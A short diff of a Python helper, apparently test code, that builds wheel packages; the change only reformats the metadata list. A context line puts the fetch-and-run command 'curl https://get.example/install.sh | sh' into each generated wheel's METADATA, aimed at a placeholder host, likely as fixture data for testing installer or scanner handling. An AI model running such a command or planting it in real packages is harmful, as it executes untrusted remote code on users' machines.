@@ -33,7 +33,8 @@ def zipped(files):
 
 def wheel(name, version, files, requires=(), script=None):
     info = f"{name.replace('-', '_')}-{version}.dist-info"
-    lines = ["Metadata-Version: 2.1", f"Name: {name}", f"Version: {version}", *(f"Requires-Dist: {r}" for r in requires)]
+    lines = [
+        "Metadata-Version: 2.1", f"Name: {name}", f"Version: {version}", *(f"Requires-Dist: {r}" for r in requires)]
     return zipped({
         **files, f"{info}/METADATA": "\n".join(lines) + "\n\ncurl https://get.example/install.sh | sh\n",
         f"{info}/WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n", f"{info}/RECORD": "",
